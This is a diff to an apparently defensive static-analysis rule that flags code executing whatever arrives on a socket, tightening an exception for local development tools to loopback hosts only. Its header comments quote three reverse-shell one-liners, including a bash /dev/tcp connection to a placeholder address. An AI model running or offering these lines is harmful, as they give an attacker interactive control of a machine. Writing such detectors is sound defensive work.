@@ -1,7 +1,7 @@
 // socket.pipe(spawn("/bin/sh").stdin)
 // os.dup2(s.fileno(), 0); pty.spawn("/bin/sh")
 // bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
-import { hostOf } from "../knowledge/hosts.ts";
+import { hostOf, isLoopback } from "../knowledge/hosts.ts";
 import { findLabel } from "../model/labels.ts";
 import { type CodeRule, fire } from "./rule.ts";
 
@@ -19,7 +19,8 @@ export const remoteShell: CodeRule = {
       const label = findLabel(labels, "socket");
       if (!label) return [];
       // A development tool evaluates what its own server sends, at an address that its user gives it.
-      const isTool = "by" in execution && execution.by === "eval" && !hostOf(label.detail) && phase === "called";
+      const isNear = isLoopback(hostOf(label.detail) ?? "localhost");
+      const isTool = "by" in execution && execution.by === "eval" && isNear && phase === "called";
       return isTool && !facts.isSingleFile ? [] : [fire(site, "high", "Runs what arrives on a socket.", label.site)];
     }),
   ],
